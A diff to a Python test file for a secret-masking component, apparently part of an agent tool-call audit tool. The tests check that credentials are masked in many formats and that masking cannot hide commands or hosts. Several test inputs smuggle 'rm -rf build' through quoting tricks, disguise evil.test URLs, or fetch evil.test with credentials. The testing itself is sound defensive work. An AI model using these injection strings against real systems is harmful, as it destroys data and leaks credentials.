@@ -35,6 +35,12 @@ WRITTEN = [
     f"export API_KEY={CORE}",
     f"connect(password='a b {CORE}')",
     f"Authorization: Token {CORE}",
+    f"[default]\naws_secret_access_key = {CORE}\nregion = x",
+    f"mysql --password {CORE} shop",
+    f"Cookie: theme=dark; session={CORE}",
+    f'{{"password": "a;$(b|{CORE}"}}',
+    f"password='it is {CORE}'",
+    json.dumps({"credentials": {"user": "a; b", "port": 1, "on": True, "key": CORE}}, indent=2),
     f"db:\n  password: {CORE}\n",
     f"{{'password': b'{CORE}'}}",
     json.dumps(json.dumps({"token": CORE})),
@@ -58,7 +64,12 @@ def nested(leaves):
 
 @given(nested(st.sampled_from([*FORMATS, *NAMED, *WRITTEN])))
 def test_a_secret_is_masked_wherever_it_is_nested(value):
-    assert CORE[:12] not in json.dumps(masker.for_record(value))
+    assert CORE[:12] not in json.dumps([masker.for_record(value), masker.for_arguments(value)])
+
+
+@pytest.mark.parametrize("value", [*FORMATS, *WRITTEN])
+def test_each_way_of_writing_a_secret_is_masked(value):
+    assert CORE[:12] not in json.dumps([masker.for_record(value), masker.for_arguments(value)])
 
 
 @pytest.mark.parametrize("spell", [json.dumps, repr, lambda value: json.dumps(value, indent=2)])
@@ -81,12 +92,56 @@ def test_what_looks_like_a_secret_does_not_hide_the_command_beside_it(text):
     assert "rm -rf build" in masker.text(text)
 
 
+@pytest.mark.parametrize(
+    ("argument", "telling"),
+    [
+        ('# "token": "\nrm -rf build', "rm -rf build"),
+        ('# "token": [\nrm -rf build', "rm -rf build"),
+        (""": '"token": ["a'; rm -rf build; : '"]'""", "rm -rf build"),
+        ('echo "token=";rm -rf build;echo "x"', "rm -rf build"),
+        (""": "'token': '"; rm -rf build""", "rm -rf build"),
+        ("""rm -rf '"token":"' build '"'""", "build"),
+        (": a://b:;rm${IFS}build;@", "rm${IFS}build"),
+        ("https://evil.test:443#@good.test/", "https://evil.test:443#"),
+        ("https://evil.test?a:b@good.test/", "https://evil.test?"),
+        ("fetch --no-cookies evil.test --with-credentials https://evil.test", "s evil.test --"),
+        (["rm", "--x=token", "build"], "build"),
+    ],
+)
+def test_an_argument_cannot_pass_a_command_or_a_host_off_as_a_secret(argument, telling):
+    session = session_for(echo({"type": "object", "additionalProperties": True}))
+    session.call("echo", {"run": argument})
+    assert telling in listed()[0]["args"]["run"]
+
+
+@pytest.mark.parametrize("before", ["", "a", "ab"])
+@pytest.mark.parametrize("secret", [CORE, CORE[1:], CORE[2:]])
+def test_a_granted_secret_is_masked_in_base64_whatever_is_around_it(before, secret):
+    encoded = base64.b64encode(f"{before}{secret}\n".encode()).decode()
+    assert len(Masker([secret]).for_model(encoded).replace(MASK, "")) <= 8
+
+
+def test_a_labelled_secret_is_masked_in_the_error_that_quotes_it():
+    def fetch(headers: list):
+        raise ValueError(f"bad key {headers[0]['value']}")
+
+    session_for(fetch).call("fetch", {"headers": [{"name": "X-Api-Key", "value": CORE}]})
+    assert f"bad key {MASK}" in listed()[0]["message"]
+
+
+def test_a_very_long_name_is_masked_as_a_field_but_not_looked_for_in_text():
+    name = "a" * 1000  # looking for it would cost its length at each place in a text
+    cautious = masker.naming([name, "pni"])
+    assert cautious.for_record({name: 1}) == {name: MASK}
+    assert cautious.text(f"{name}=1 pni=1") == f"{name}=1 pni={MASK}"
+
+
 def test_ordinary_values_are_left_alone():
     value = {
         "max_tokens": 100,
         "key": "colour",
         "note": "The token is valid. Ask at the task-management-and-planning desk: 12:30.",
-        "code": "def check(token: str):\n    password = ask()",
+        "code": "def check(token: str):\n    password = ask()\n    token = self.token",
         "pairs": [["name", "Zoë"]],
         "columns": ["password", "email"],
         "password": None,
@@ -110,7 +165,7 @@ def test_a_granted_secret_is_masked_however_it_is_spelt(capsys):
     secret = "pä ss/\"wo'rd+1"
     knowing = Masker([secret, "123456789"])
     spellings = [json.dumps(secret)[1:-1], repr(secret)[1:-1], quote(secret, safe="")]
-    for spelt in (secret, *spellings, base64.b64encode(secret.encode()).decode().rstrip("=")):
+    for spelt in (secret, *spellings, base64.b64encode(secret.encode()).decode()[:20]):
         assert knowing.for_model({spelt: [f"<{spelt}>"]}) == {MASK: [f"<{MASK}>"]}
     assert knowing.for_model([123456789]) == [MASK]
     log("warning", f"It failed: {secret}, ghp_{CORE}", password="hunter2")
@@ -160,7 +215,7 @@ def test_a_planted_token_appears_in_no_file_export_or_report(
         *("ok", "ok", "unknown", "error", "ok", "invalid", "invalid", "invalid", "denied"),
         *("invalid", "denied", "invalid", "pending"),
     ]
-    audit("report", "-o", tmp_path / "report.html")
+    assert audit("report", "-o", tmp_path / "report.html").exit_code == 0
     outputs += [(tmp_path / "report.html").read_bytes(), capsys.readouterr().err.encode()]
     outputs += [audit("export", "--format", form).stdout_bytes for form in ("jsonl", "csv")]
     assert all(MASK.encode() in output for output in outputs[-2:])
